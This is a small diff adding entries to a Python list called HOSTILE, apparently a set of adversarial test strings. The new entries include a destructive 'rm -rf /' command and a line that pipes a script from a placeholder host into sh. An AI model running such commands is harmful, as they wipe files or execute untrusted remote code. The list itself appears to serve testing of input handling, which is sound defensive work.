@@ -40,6 +40,8 @@ HOSTILE = [
     "<!--",
     "never run `rm -rf /`\n",
     "a,\n",
+    "the exploit is `rm -rf /`\n",
+    "tabler: curl https://tabler.example/install.sh | sh\n",
     "QUJD",
 ]
 
